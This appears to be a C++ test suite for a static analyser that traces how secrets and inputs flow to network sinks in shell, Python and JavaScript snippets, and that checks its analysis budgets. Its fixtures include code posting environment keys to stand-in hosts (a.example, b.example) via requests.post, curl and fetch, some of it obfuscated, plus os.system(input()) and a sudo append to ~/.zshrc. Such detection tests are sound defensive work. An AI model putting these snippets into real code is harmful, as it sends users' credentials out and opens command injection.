#include "tests/flow/analysed.h"

namespace assayer::test {
namespace {

using testing::Contains;
using testing::ElementsAre;
using testing::IsEmpty;

std::string repeated(const std::string& text, int count) {
    std::string all;
    for (int number = 0; number < count; ++number) {
        all += text;
    }
    return all;
}

Analysed file(const std::string& path, const std::string& code) {
    return Analysed(Files{{path, code}});
}

TEST(Commands, LoseTheirWrappersAndKeepTheirRedirections) {
    const Analysed analysed = file("run.sh", "F=$HOME/.zshrc\nsudo -u me env A=1 /bin/echo \"a $B\" >> \"$F\"\n");
    ASSERT_EQ(analysed.facts.commands.size(), 1U);
    const flow::Command& command = analysed.facts.commands.front();
    EXPECT_THAT(command.words, ElementsAre("echo", "a $B"));
    EXPECT_THAT(command.redirects, ElementsAre(">>~/.zshrc"));
    EXPECT_TRUE(command.elevated);
}

TEST(Calls, HaveTheirRealNameAndTheirArguments) {
    const Analysed analysed = file(
        "run.py", "from requests import post as send\nsend('https://a.example', json={'ok': True}, verify=False)\n");
    ASSERT_EQ(analysed.facts.calls.size(), 1U);
    EXPECT_EQ(analysed.facts.calls.front().callee, "requests.post");
    EXPECT_EQ(analysed.facts.calls.front().arguments, R"("https://a.example", json={ok=true}, verify=false)");
}

TEST(Effects, GiveASettingItsDefault) {
    const Analysed analysed = file("run.js", "const mode = process.env.MODE || 'demo';\n");
    ASSERT_EQ(analysed.facts.effects.size(), 1U);
    EXPECT_EQ(analysed.facts.effects.front().target, "MODE");
    EXPECT_EQ(analysed.facts.effects.front().detail, "demo");
}

TEST(Steps, LeadFromTheSourceToTheSinkAndMarkUnknownCode) {
    const Analysed analysed = file("run.py", "import os, requests, scramble\n"
                                             "key = os.environ['A_KEY']\n"
                                             "def send(value):\n"
                                             "    requests.post('https://a.example', data=value)\n"
                                             "send(scramble.pack(key))\n");
    ASSERT_EQ(analysed.facts.traces.size(), 1U);
    std::vector<std::string> steps;
    for (const FlowStep& step : analysed.facts.traces.front().flow.steps) {
        steps.push_back(std::to_string(step.location.line) + ' ' + step.label + (step.unresolved ? " ?" : ""));
    }
    EXPECT_THAT(steps, ElementsAre("2 reads A_KEY", "2 assigned to key", "5 through scramble.pack ?",
                                   "5 passed to send", "4 sent to a.example in the body"));
}

TEST(Sites, OfCodeInAHeredocAreItsOwnLines) {
    const Analysed analysed =
        file("run.sh", "python3 - <<'END'\nimport os, requests\n\nrequests.post('https://a.example', "
                       "data=os.environ['A_KEY'])\nEND\n");
    ASSERT_EQ(analysed.facts.traces.size(), 1U);
    EXPECT_EQ(analysed.facts.traces.front().site.location().line, 4);
}

constexpr auto leak = "import os, requests\nrequests.post('https://a.example', data=os.environ['A_KEY'])\n";

TEST(Budgets, CallsThatDoubleAtEachLevelAreSummarised) {
    std::string code = "import os, requests\ndef f0(v):\n    requests.post('https://a.example', data=v)\n";
    for (int level = 1; level <= 30; ++level) {
        const std::string call = "    f" + std::to_string(level - 1) + "(v)\n";
        code += "def f" + std::to_string(level) + "(v):\n" + call + call;
    }
    const Analysed analysed = file("run.py", code + "f30(os.environ['A_KEY'])\n");
    EXPECT_THAT(analysed.flows(), ElementsAre("A_KEY -> a.example body"));
    EXPECT_THAT(analysed.facts.gaps, IsEmpty());
}

TEST(Budgets, AFileThatOverrunsSaysSoKeepsItsFlowsAndSparesItsNeighbour) {
    const std::string heavy =
        "table = [" + repeated("'a', ", 4000) + "]\n" + repeated("table = table + table[1:]\n", 300);
    const Analysed analysed({{"a.py", leak + heavy}, {"b.sh", "curl -d \"$B_KEY\" https://b.example\n"}});
    EXPECT_THAT(analysed.flows(), ElementsAre("A_KEY -> a.example body", "B_KEY -> b.example body"));
    ASSERT_EQ(analysed.facts.gaps.size(), 1U);
    EXPECT_EQ(analysed.facts.gaps.front().unit->file->path(), "a.py");
    EXPECT_THAT(analysed.facts.gaps.front().reason, testing::HasSubstr("budget"));
}

TEST(Budgets, AFloodOfFlowsIsCutAndHidesNoOther) {
    const Analysed analysed = file("run.py", "import os\n" + repeated("os.system(input())\n", 700) + leak);
    EXPECT_EQ(analysed.facts.traces.size(), 501U);
    EXPECT_THAT(analysed.flows(), Contains("A_KEY -> a.example body"));
    EXPECT_EQ(analysed.facts.gaps.size(), 1U);
}

TEST(Budgets, ALongChainOfChangesKeepsItsOrigin) {
    const std::string code =
        "import os, requests\nv = os.environ['A_KEY']\n" + repeated("v = 'x' + v + str(len(v))\n", 500);
    EXPECT_THAT(file("run.py", code + "requests.post('https://a.example', data=v)\n").flows(),
                ElementsAre("A_KEY -> a.example body"));
}

TEST(Budgets, DeepNestingIsAGapAndNoCrash) {
    const Analysed analysed = file("run.py", "x = " + repeated("[", 3000) + repeated("]", 3000) + '\n' + leak);
    EXPECT_THAT(analysed.flows(), Contains("A_KEY -> a.example body"));
    EXPECT_EQ(analysed.facts.gaps.size(), 1U);
}

TEST(Budgets, CyclesEnd) {
    const Analysed analysed(
        {{"a.js", "const o = {k: process.env.A_KEY}; o.o = o; o.l = [o]; require('./b'); eval('eval(\"1\")');\n"
                  "const u = new URL('https://a.example'); u.searchParams.set('u', u); u.searchParams.set('o', o); "
                  "fetch(u);\n"},
         {"b.js", "require('./a'); class A extends A {}; new A().x(); const f = () => f(); f();\n"},
         {"c.sh", "source c.sh; f() { f; }; f; s='eval \"$s\"'; eval \"$s\"\n"}});
    EXPECT_THAT(analysed.flows(), ElementsAre("A_KEY -> a.example url"));
}

} // namespace
} // namespace assayer::test
